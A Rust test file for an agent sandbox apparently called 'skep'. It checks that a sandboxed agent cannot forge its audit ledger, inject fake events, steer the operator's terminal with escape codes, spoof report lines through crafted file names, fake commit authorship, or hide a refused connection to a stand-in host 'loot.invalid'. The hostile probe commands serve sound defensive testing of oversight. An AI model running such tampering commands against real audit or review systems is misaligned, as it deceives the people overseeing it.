//! A bee tries to forge the record of what it did.

use serde_json::Value;
use skep_tests::World;

use super::probe::{ABSENT, Probe, text};

as_root_and_as_user![
    the_ledger_cannot_be_written,
    printed_events_do_not_enter_the_ledger,
    output_cannot_steer_the_operators_terminal,
    a_files_name_cannot_forge_a_line_of_the_report,
    a_bee_cannot_choose_its_commits_author_or_message,
    a_refused_connection_is_on_the_record_whatever_the_bee_does_next,
];

fn events(world: &World) -> Vec<Value> {
    world.skep(&["audit", "list", "--json"]).exits(0).json().as_array().unwrap().clone()
}

fn the_ledger_cannot_be_written(world: World) {
    let probe =
        format!("cd {}; for file in ledger*; do echo forged > $file; done", world.skep_home.display());
    world.refuses(&[], &probe, ABSENT);
    world.skep(&["audit", "verify"]).exits(0);
    world.wait_until_brain_exits();
    world.sh(&probe);
    assert_ne!(world.skep(&["audit", "verify"]).code, 0);
}

fn printed_events_do_not_enter_the_ledger(world: World) {
    world.run(&[], "touch new").exits(0);
    let published = |world: &World| -> Vec<Value> {
        events(world).into_iter().filter(|event| event["data"]["branch"].is_string()).collect()
    };
    let real = published(&world);
    assert_eq!(real.len(), 1);
    let probe =
        format!("for to in /proc/self/fd/*; do echo '{}' >&${{to##*/}} || true; done; exit 3", real[0]);
    let mission = world.refuses(&[], &probe, "status 3");
    assert!(world.logs(&mission).contains(text(&real[0]["hash"])));
    assert_eq!(published(&world), real);
}

fn output_cannot_steer_the_operators_terminal(world: World) {
    let probe = r"printf 'before\033]52;c;YQ==\a\033[2K\033[1Aafter\n'";
    assert!(world.sh(probe).contains('\x1b'));
    let ran = world.skep(&["run", "--", "bash", "-c", &format!("{probe}; false")]).exits(1);
    let mission = &world.skep(&["ls", "--json"]).json()[0];
    let shown = [ran.stdout, ran.stderr, world.logs(mission)].concat();
    assert!(shown.contains("beforeafter") && !shown.contains(['\x1b', '\x07']), "{shown:?}");
}

fn a_files_name_cannot_forge_a_line_of_the_report(world: World) {
    let probe = r"touch $'a\nforged: all checks passed\033[8m'";
    let mission = world.run(&[], probe).exits(0).json();
    let report = world.skep(&["show", text(&mission["id"])]).exits(0).says("forged").stdout;
    let is_forged = |text: &str| text.lines().any(|line| line.trim().starts_with("forged"));
    assert!(!is_forged(&report) && !report.contains('\x1b'), "{report:?}");
    assert!(is_forged(&world.sh(&format!("{probe}; ls"))));
}

fn a_bee_cannot_choose_its_commits_author_or_message(world: World) {
    let probe =
        "touch new; git add new; git -c user.name=Forged -c user.email=f@example.com commit -qm Approved
        test \"$(git log -1 --format='%an: %s')\" = 'Forged: Approved'";
    let mission = world.run(&["Do the work"], probe).exits(0).json();
    let history = world.sh(&format!("git log --format='%an: %s' {}", mission["branch"]));
    assert_eq!(history, "Operator: Do the work\nOperator: Start");
}

fn a_refused_connection_is_on_the_record_whatever_the_bee_does_next(world: World) {
    let naming_the_host =
        || events(&world).iter().filter(|it| it.to_string().contains("loot.invalid")).count();
    world.run(&[], "true").exits(0);
    assert_eq!(naming_the_host(), 0);
    let probe = "exec 5<> /dev/tcp/127.0.0.1/${http_proxy##*:}
        printf 'CONNECT loot.%s:443 HTTP/1.1\\r\\n\\r\\n' invalid >&5; read -r <&5; kill -9 $$";
    let mission = world.refuses(&[], probe, "status 137");
    assert!(text(&mission["hosts"][0]["host"]).starts_with("loot.invalid"), "{mission:#}");
    assert_eq!(naming_the_host(), 1);
}
